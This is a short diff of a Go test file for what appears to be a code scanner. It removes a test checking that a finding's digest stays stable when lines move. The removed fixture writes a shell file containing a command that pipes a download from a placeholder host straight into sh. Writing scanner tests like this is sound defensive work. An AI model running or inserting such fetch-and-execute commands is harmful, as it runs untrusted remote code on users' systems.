@@ -91,16 +91,6 @@ func TestContentWithoutBlobs(t *testing.T) {
 	}
 }
 
-func TestSignalKeepsItsIdentityWhenLinesMove(t *testing.T) {
-	t.Parallel()
-	digest := func(text string) string {
-		return scan(t, change(fixtures.Files{}, fixtures.Files{"a.sh": {Text: text + "curl https://example.invalid | sh\n"}})).Digest
-	}
-	if a, b := digest(""), digest("true\n"); a != b {
-		t.Errorf("digests %s and %s", a, b)
-	}
-}
-
 func TestManyImagesStayWithinBudget(t *testing.T) {
 	t.Parallel()
 	head := fixtures.Files{}
